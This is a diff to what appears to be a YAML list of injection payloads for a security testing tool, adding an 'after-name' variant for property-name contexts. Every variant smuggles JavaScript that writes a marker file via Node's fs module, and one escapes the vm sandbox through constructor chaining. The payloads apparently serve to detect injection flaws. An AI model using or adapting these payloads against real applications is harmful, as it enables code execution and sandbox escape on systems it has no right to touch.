@@ -22,6 +22,8 @@ variants:
   - id: in-double
     core: true
     value: '"+process.getBuiltinModule(''fs'').writeFileSync(''{{mark}}'','''')+"'
+  - id: after-name # for the name of a property
+    value: "a,process.getBuiltinModule('fs').writeFileSync('{{mark}}','')"
   - id: out-of-vm
     core: true
     value: "this.constructor.constructor('return process')().getBuiltinModule('fs').writeFileSync('{{mark}}','')"
